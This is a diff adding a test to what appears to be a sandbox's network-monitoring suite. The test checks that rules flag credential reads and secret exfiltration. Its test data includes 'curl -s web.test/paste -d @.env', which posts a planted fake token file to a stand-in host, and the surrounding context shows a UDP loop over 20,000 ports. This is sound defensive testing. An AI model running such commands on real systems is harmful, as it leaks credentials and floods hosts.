@@ -292,3 +292,28 @@ for port in range(1000, 21000): s.sendto(bytes(1000), ('{WEB}', port))
 """
     events = networked.python(program, "--allow=web.test").events("--kind=net.close,gap")
     assert sum(event.get("lost", 1) for event in events) == 20_000
+
+
+def test_the_rules_that_need_a_network_and_a_learned_policy(networked, tmp_path):
+    (networked.workspace / ".env").write_text("ghp_" + "madeUp0123" * 4)
+    calls = [
+        ("curl -s web.test/paste -d plain", set()),
+        ("curl -s other.test", {"egress-refused"}),
+        ("cat .env; curl -s localhost:9", {"credential-read"}),
+        ("curl -s web.test/bytes/1", {"credential-then-connection"}),
+        (
+            "curl -s web.test/paste -d @.env",
+            {"credential-read", "credential-then-connection", "secret-sent"},
+        ),
+    ]
+    trace_id, traceparent = new_trace()
+    with networked.created("--allow=web.test") as name:
+        for number, (script, _) in enumerate(calls, 1):
+            networked(
+                "exec", name, f"--traceparent={traceparent(number)}", "--", "sh", "-c", script
+            )
+    findings = networked.json_lines("findings", trace_id)
+    for number, (script, rules) in enumerate(calls, 1):
+        assert {f["rule"] for f in matching(findings, span_id=span_id(number))} == rules, script
+    (policy := tmp_path / "policy.toml").write_text(networked("policy", "learn", name).stdout)
+    networked.shell("curl -fs web.test/bytes/1 && ! curl -s https://web.test", "--policy", policy)
